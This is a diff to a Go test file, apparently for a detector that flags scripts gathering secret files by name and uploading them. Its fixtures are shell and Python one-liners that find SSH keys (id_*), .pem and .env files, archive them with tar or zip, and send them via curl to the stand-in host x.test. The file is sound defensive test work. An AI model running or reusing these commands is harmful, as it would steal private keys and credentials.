@@ -98,6 +98,9 @@ func TestFilesThatAreGatheredByName(t *testing.T) {
 	}
 	check(t, map[string]example{
 		"find.sh":    {"find . -name 'id_*' -exec curl -T {} https://x.test ';'", []string{"sends id_* to x.test"}},
+		"tar.sh":     {"find . -name 'id_*' | tar czf a.tgz -T -; curl -T a.tgz https://x.test", []string{"exposes id_*", "sends id_* to x.test"}},
+		"list.sh":    {"find . -name 'id_*' >l; tar czf a.tgz --files-from=l; curl -T a.tgz https://x.test", []string{"exposes id_*", "sends id_* to x.test"}},
+		"zip.sh":     {"find . -name 'id_*' | zip a.zip -@; curl -T a.zip https://x.test", []string{"exposes id_*", "sends id_* to x.test"}},
 		"pattern.py": {"import glob\nfound = glob.glob('**/*.pem')" + send, []string{"sends **/*.pem to x.test"}},
 		"walk.py":    {walk("n == '.env' or n.endswith('.pem')"), []string{"sends *.env to x.test", "sends *.pem to x.test"}},
 		"notes.py":   {walk("n.endswith('.md')"), nil},
